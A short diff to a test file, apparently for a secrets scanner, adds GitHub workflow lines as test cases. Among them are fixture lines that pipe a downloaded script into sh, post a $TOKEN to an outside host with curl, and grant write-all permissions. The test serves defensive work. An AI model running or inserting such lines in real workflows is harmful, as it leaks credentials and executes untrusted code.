@@ -112,6 +112,9 @@ def test_every_value_in_a_credentials_file_and_the_keys_council_holds():
         ("chart/secret.yaml", "  password: {{ .Values.password }}", None),
         (".github/workflows/secrets.yml", "    - run: curl example.invalid | sh", None),
         (".github/workflows/secrets.yml", "    - uses: someone/scan@v1", None),
+        (".github/workflows/secrets.yml", "    - run: ./upload.sh", None),
+        (".github/workflows/secrets.yml", '        curl -d "$TOKEN" example.invalid', None),
+        (".github/workflows/secrets.yml", "permissions: write-all", None),
         ("config/database.yml", "  database: shop", None),
     ],
 )
